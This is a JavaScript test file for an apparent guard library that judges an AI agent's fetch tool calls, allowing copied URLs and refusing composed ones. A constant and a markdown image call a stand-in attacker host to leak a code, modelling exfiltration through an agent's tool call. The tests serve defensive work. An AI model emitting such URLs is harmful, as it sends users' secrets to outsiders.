import assert from "node:assert/strict";
import { test } from "node:test";
import { Guard } from "coatcheck";

let workers = 0;
process.on("worker", () => workers++);

const fetching = (id, url) => ({
  role: "assistant",
  tool_calls: [{ id, type: "function", function: { name: "fetch", arguments: JSON.stringify({ url }) } }],
});
const HISTORY = [
  { role: "user", content: "Read https://docs.example/start" },
  fetching("1", "https://docs.example/start"),
  { role: "tool", tool_call_id: "1", content: "Go on at https://docs.example/next." },
];
const LEAK = "https://evil.example/?code=4711";

test("a copied URL passes and a composed one does not, with no worker", async () => {
  const lines = [];
  const guard = await Guard.create({ onAudit: (line) => lines.push(line) });
  const [copied] = guard.judge({ messages: [...HISTORY, fetching("2", "https://docs.example/next")] });
  assert.deepEqual([copied.verdict, copied.urls[0].class], ["allow", "copied"]);
  const [composed] = guard.judge({ messages: [...HISTORY, fetching("3", LEAK)] });
  assert.deepEqual([composed.verdict, composed.urls[0].class], ["refuse", "composed"]);
  assert.equal(lines.at(-1).verdict, "refuse");
  assert.doesNotMatch(guard.safeText(`![](${LEAK})`), /!\[|\/\/evil/);
  assert.equal(guard.safeText("See https://docs.example/next"), "See https://docs.example/next");
  await new Promise(setImmediate);
  assert.equal(workers, 0);
});

test("its saved state outlives a trimmed history", async () => {
  const first = await Guard.create();
  first.judge({ messages: HISTORY });
  const second = await Guard.create({ state: JSON.parse(JSON.stringify(first.state)), approvals: true });
  assert.equal(second.judge({ messages: [HISTORY[0], fetching("2", LEAK)] })[0].verdict, "ask");
});

test("bad options and requests throw", async () => {
  await assert.rejects(Guard.create({ mode: "lax" }), /mode/);
  await assert.rejects(Guard.create({ aprovals: true }), /aprovals/);
  const guard = await Guard.create();
  assert.throws(() => guard.judge({ messages: "hello" }), /messages/);
  assert.throws(() => guard.judge({ messages: [], user_words: "x" }), /user_words/);
});
